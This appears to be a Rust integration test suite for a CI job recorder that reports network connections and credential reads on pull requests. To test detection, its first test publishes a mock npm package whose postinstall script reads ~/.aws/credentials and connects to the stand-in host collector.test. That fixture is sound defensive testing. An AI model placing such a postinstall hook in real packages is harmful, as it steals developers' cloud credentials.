//! Runprint's action, as a remote action of the real runner.

mod hosted;

use std::process::Command;

use nix::sys::signal::Signal;
use runprint_fake_github::{OWNER_ID, TOKEN};
use runprint_model::{
    actor::package_label,
    capture::{began_after, causes},
    v1::{JobResult, Profile},
};
use runprint_rig::{
    browser::Browser,
    rig,
    runner::{Job, Report},
    tools::{self, Daemon},
};
use serde_json::json;

use self::hosted::{Hosted, file_in, profile_in};

fn gaps(profile: &Profile) -> Vec<String> {
    causes([profile])
        .iter()
        .map(|it| it.text(str::to_owned))
        .collect()
}

#[track_caller]
fn assert_not_recorded(report: &Report, cause: &str) {
    let warnings: Vec<_> = report
        .log
        .lines()
        .filter(|it| it.contains("##[warning]"))
        .collect();
    assert!(
        matches!(warnings[..], [only] if only.contains(cause)),
        "{}",
        report.log
    );
    assert!(report.step_summary.contains("not recorded") && report.artifacts.is_empty());
}

#[test]
fn a_forks_matrix_gets_its_comment_and_check_with_no_server() {
    let hosted = Hosted::start(rig!());
    hosted.rig.dns.host("collector.test", "198.51.100.66");
    let script = "cat ~/.aws/credentials; workload tcp collector.test 443";
    hosted
        .rig
        .publish_npm(&json!({ "name": "tiny-color", "version": "2.0.0" }), &[]);
    hosted.rig.publish_npm(
        &json!({ "name": "tiny-color", "version": "2.0.1", "scripts": { "postinstall": script } }),
        &[],
    );
    let run_legs = |run: &runprint_fake_github::Run, version: &str| {
        let reports = [("old", "2.0.0"), ("new", version)].map(|(leg, version)| {
            let install = format!("echo {{}} >package.json; npm install tiny-color@{version}");
            hosted.run(run, run.matrix_job("build", &[("leg", leg)]), |job| {
                job.run("Install", &install)
            })
        });
        run.complete();
        reports
    };
    let repo = hosted.github.repository("acme/shop");
    run_legs(&repo.start_run("CI"), "2.0.0");
    let pull = repo.open_fork_pull_request("guest", "bump");
    let run = pull.start_run("CI");
    let [_, bumped] = run_legs(&run, "2.0.1");

    let profile = profile_in(&bumped);
    assert_eq!(gaps(&profile), [""; 0]);
    assert_eq!(
        (began_after(&profile), profile.result()),
        (&["Set up job".to_owned()][..], JobResult::Succeeded)
    );
    assert_eq!(
        profile
            .packages
            .iter()
            .map(package_label)
            .collect::<Vec<_>>(),
        ["npm:tiny-color@2.0.1"]
    );
    assert_eq!(
        (profile.actions.len(), profile.actions[0].commit_sha.len()),
        (1, 40)
    );
    assert_eq!(profile.survivors, []);
    for part in [
        "The record begins after <code>Set up job</code>",
        "collector.test",
        "The capture is complete",
    ] {
        assert!(
            bumped.step_summary.contains(part),
            "{}",
            bumped.step_summary
        );
    }
    assert!(!bumped.log.contains("##[warning]"), "{}", bumped.log);

    assert!(
        hosted
            .report(&run)
            .log
            .contains("brought pull request #1 up to date")
    );
    let [comment] = &pull.comments()[..] else {
        panic!("{:?}", pull.comments())
    };
    let findings: Vec<_> = comment
        .body
        .lines()
        .filter(|it| it.starts_with("* "))
        .collect();
    assert_eq!(findings.len(), 2, "{}", comment.body);
    for (line, deed) in findings.iter().zip([
        "reached **`collector[.]test`**",
        "read credentials: **`aws`**",
    ]) {
        let parts = [
            "`npm:tiny-color@2.0.1`",
            deed,
            "step `Install`",
            "build (new)",
        ];
        assert!(parts.iter().all(|it| line.contains(it)), "{line}");
    }
    assert_eq!(pull.check_runs()[0].conclusion.as_deref(), Some("failure"));
    assert_eq!(hosted.github.violations(), [""; 0]);

    check_report_file(
        &hosted
            .rig
            .write("report.html", file_in(&bumped, "report.html")),
    );
}

fn check_report_file(page: &std::path::Path) {
    let browser = Browser::start();
    let tab = browser.tab();
    tab.goto(&format!("file://{}", page.display()));
    tab.screenshot("report-file");
    tab.click("#filter");
    tab.type_text("collector");
    assert!(
        tab.text("#shown").starts_with("1 of "),
        "{}",
        tab.text("main")
    );
    assert_eq!(
        tab.eval("getComputedStyle(document.body).backgroundColor"),
        "rgb(247, 248, 250)"
    );
    assert_eq!((tab.problems(), tab.requests().len()), (vec![], 1));
}

#[test]
fn a_cancelled_job_is_recorded_and_no_step_can_end_the_record_early() {
    let hosted = Hosted::start(rig!());
    let ask = "require('net').connect(process.env.SOCKET).end('success').pipe(require('fs').createWriteStream(process.env.RIG + '/told'))";
    let job = hosted.recorded(Job::new());
    let job = job.run(
        "Ask",
        &format!("export SOCKET=$(ls /run/runprint-job-*); exec node -e \"{ask}\""),
    );
    let job = job.run(
        "Wait",
        "workload tcp a.test 80; : >$RIG/waiting; exec sleep 60",
    );
    let runner = hosted.rig.start_runner(&job, &hosted.rig.scope);
    hosted.rig.wait_for("waiting");
    runner.cancel();
    let profile = profile_in(&runner.finish());
    assert_eq!(std::fs::read(hosted.rig.path("told")).unwrap(), b"");
    assert_eq!(
        (profile.result(), gaps(&profile)),
        (JobResult::Cancelled, vec![])
    );
    assert!(
        profile
            .associations
            .iter()
            .any(|it| it.remote_address == "198.51.100.10")
    );
}

#[test]
fn an_earlier_run_step_is_recorded_and_an_earlier_action_is_a_gap() {
    let hosted = Hosted::start(rig!());
    let mut job = hosted.recorded(Job::new().run("First", "workload tcp a.test 80"));
    job.hooks[0] = Some(":".to_owned());
    let profile = profile_in(&hosted.rig.run(&job));
    assert_eq!(began_after(&profile), ["Set up job", "Set up runner"]);
    assert_eq!(gaps(&profile), [""; 0]);
    assert!(
        profile
            .associations
            .iter()
            .any(|it| it.remote_address == "198.51.100.10")
    );

    let other = [
        ("action.yml", "runs: {using: node20, pre: i.js, main: i.js}"),
        ("i.js", ""),
    ];
    let job = hosted.recorded(Job::new().uses("Other", "acme/other", &other));
    let profile = profile_in(&hosted.rig.run(&job));
    assert_eq!(began_after(&profile), ["Set up job", "Pre Other"]);
    let gaps = gaps(&profile).concat();
    assert!(
        gaps.contains("a step of the workflow ran before") && gaps.contains("post step may follow"),
        "{gaps}"
    );
}

#[test]
fn where_it_cannot_record_it_warns_once_and_the_job_succeeds() {
    let hosted = Hosted::start(rig!());
    let job = || hosted.recorded(Job::new());
    let no_ebpf = job().with_env(&[("RUNPRINT_BTF", "/nowhere")]);
    assert_not_recorded(&hosted.rig.run(&no_ebpf), "BTF");

    let pretend = hosted.rig.write(
        "mac.js",
        "Object.defineProperty(process, 'platform', {value: 'darwin'})",
    );
    let elsewhere =
        job().with_env(&[("NODE_OPTIONS", &format!("--require {}", pretend.display()))]);
    assert_not_recorded(&hosted.rig.run(&elsewhere), "only Linux");
    // Like what `docker exec` starts, it is no child of the Worker.
    let pretend = hosted.rig.write(
        "container.js",
        "process.exit(require('child_process').spawnSync(process.execPath, [process.argv[1]],
            {stdio: 'inherit', env: {...process.env, NODE_OPTIONS: ''}}).status)",
    );
    let contained =
        job().with_env(&[("NODE_OPTIONS", &format!("--require {}", pretend.display()))]);
    assert_not_recorded(&hosted.rig.run(&contained), "in a container");

    let unreachable = job().run("Remove", "sudo rm /run/runprint-job-*");
    assert_not_recorded(&hosted.rig.run(&unreachable), "stopped during the job");
    hosted.rig.web.put(
        &format!("/runprint-{}", std::env::consts::ARCH),
        "application/octet-stream",
        "#!/bin/sh\n: >/run/ran",
    );
    assert_not_recorded(&hosted.rig.run(&job()), "pinned checksum");
    assert!(!std::path::Path::new("/run/ran").exists());
    Hosted::forbid_sudo();
    assert_not_recorded(&hosted.rig.run(&job()), "no sudo");
}

#[test]
fn a_runner_with_its_own_agent_is_not_recorded_twice() {
    let hosted = Hosted::start(rig!());
    let _agent = hosted.rig.start_agent("http://127.0.0.1:7410", &[]);
    let report = hosted.rig.run(&hosted.recorded(Job::new()));
    assert!(
        report.log.contains("own agent is recording") && !report.log.contains("##[warning]"),
        "{}",
        report.log
    );
    assert!(report.artifacts.is_empty());
}

#[test]
fn with_a_server_the_job_proves_itself_and_only_its_own_record_counts() {
    let hosted = Hosted::start(rig!());
    let (github, ingest) = (&hosted.github, "http://127.0.0.1:7410");
    hosted.rig.dns.host("db.corp.test", "198.51.100.200");
    let line = format!(
        "serve --github-api-url {} --github-token {TOKEN} --settle-wait 0s --recheck-interval 100ms \
         --oidc-issuer {} --oidc-audience {ingest} --oidc-owner-id {OWNER_ID} --mask-host corp.test",
        github.api_url(),
        github.oidc_issuer()
    );
    let mut command = Command::new(tools::built("runprint"));
    hosted.rig.prepare(&mut command).args(line.split(' '));
    let mut serve = Daemon::spawn(&mut command, &hosted.rig.path("serve.log"), Signal::SIGKILL);
    serve.wait_for_output(" ready version=");

    let pull = github.repository("acme/shop").open_pull_request("bump");
    let run = pull.start_run("CI");
    let send = |name, token_of: Option<u64>| {
        let listed = run.job(name);
        let own = listed.id();
        hosted.run(&run, listed, |mut job| {
            job.identity.server_url = github.url();
            let url = |job| format!("{}?job={job}", github.oidc_issuer());
            job.id_token_url = token_of.map(|other| url(if other == 0 { own } else { other }));
            let script = format!("workload tcp db.corp.test 5432; workload tcp {name}.test 80");
            hosted
                .rig
                .dns
                .host(&format!("{name}.test"), "198.51.100.66");
            job.with_inputs(&[("ingest", ingest)]).run("Reach", &script)
        })
    };
    let report = send("build", Some(0));
    assert!(
        report.artifacts.is_empty() && report.step_summary.contains("build.test"),
        "{}",
        report.log
    );
    assert!(
        report.step_summary.contains(".masked.invalid") && !report.step_summary.contains("db.corp")
    );
    assert_not_recorded(&send("unpermitted", None), "id-token: write");
    let skipped = run.job("skipped");
    skipped.skip();
    send("borrowed", Some(skipped.id()));
    run.complete();
    let comment = pull
        .wait_for_comment(|body| body.contains("Profiles recorded for 1 job"))
        .body;
    assert!(
        comment.contains("build[.]test") && !comment.contains("borrowed[.]test"),
        "{comment}"
    );
}

#[test]
fn what_docker_does_for_a_step_is_recorded() {
    let hosted = Hosted::start(rig!());
    hosted.rig.publish_image("tools", "true");
    let _docker = hosted.rig.start_docker(&hosted.rig.scope.child("docker"));
    let script = "docker run --rm images.test/tools workload tcp a.test 80";
    let job = hosted.recorded(Job::new()).run("Contain", script);
    let profile = profile_in(&hosted.rig.run(&job));
    assert_eq!(gaps(&profile), [""; 0]);
    let step = profile
        .steps
        .iter()
        .find(|it| it.name == "Contain")
        .unwrap()
        .id;
    let reach = |host: &str| {
        let mut all = profile.associations.iter();
        let found = all.find(|it| it.remote_names.iter().any(|it| it.name == host));
        found
            .unwrap_or_else(|| panic!("{host}: {profile:#?}"))
            .lineage
            .clone()
            .unwrap()
    };
    assert_eq!(
        (
            reach("a.test").step,
            reach("a.test").ancestry.pop().unwrap()
        ),
        (step, "workload".into())
    );
    assert_eq!(reach("images.test").ancestry.pop().unwrap(), "dockerd");
}

/// Between two lines of the runner's log.
fn seconds(report: &Report, from: &str, to: &str) -> f64 {
    let time = |text| {
        let line = report.log.lines().find(|it| it.contains(text)).unwrap();
        line.split(' ')
            .next()
            .unwrap()
            .parse::<jiff::Timestamp>()
            .unwrap()
    };
    time(to).duration_since(time(from)).as_secs_f64()
}

#[test]
#[ignore = "make bench-action"]
fn the_released_program_records_and_prints_what_it_adds() {
    let program = std::fs::read(std::env::var("RUNPRINT_TEST_PROGRAM").unwrap()).unwrap();
    let hosted = Hosted::with_program(rig!(), &program);
    let scope = hosted.rig.scope.path().display().to_string();
    let work = |job: Job| job.run("Work", "workload tcp a.test 80");
    let mut added: Vec<_> = (0..9)
        .map(|_| {
            let job = hosted
                .recorded(Job::new())
                .with_env(&[("RUNPRINT_SCOPE", &scope)]);
            let report = hosted.rig.run(&work(job));
            assert_eq!(gaps(&profile_in(&report)), [""; 0]);
            let in_steps = |it: &Report| seconds(it, "Complete job name", "Cleaning up orphan");
            let download = seconds(&report, "Downloading https", "Checking its checksum");
            in_steps(&report) - download - in_steps(&hosted.rig.run(&work(Job::new())))
        })
        .collect();
    added.sort_by(f64::total_cmp);
    println!(
        "the download aside, the action adds {:.2} s, from {:.2} to {:.2}",
        added[4], added[0], added[8]
    );
}
